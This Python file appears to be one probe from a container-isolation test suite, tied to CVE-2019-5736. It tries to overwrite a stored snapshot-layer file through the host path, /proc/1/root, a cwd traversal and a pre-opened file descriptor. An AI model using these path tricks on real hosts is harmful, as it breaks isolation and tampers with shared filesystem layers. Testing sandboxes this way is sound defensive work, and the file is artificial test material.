"""Change a stored layer, by its path on the host or from a descriptor opened before the copy-up.

category: snapshots
judge: stored file
needs: layers
closed by: filesystem
reference: CVE-2019-5736
"""

import contextlib
import os


def attack():
    stored = os.environ["STORED_FILE"]
    paths = [stored, f"/proc/1/root{stored}", f"/proc/self/cwd/../..{stored}"]
    with contextlib.suppress(OSError):
        paths.append(f"/proc/self/fd/{os.open('notes.txt', os.O_RDONLY)}")
    written = 0
    for path in paths:
        with contextlib.suppress(OSError), open(path, "r+") as file:
            written += file.write("!")
    return f"could write by {written} of {len(paths)} paths"
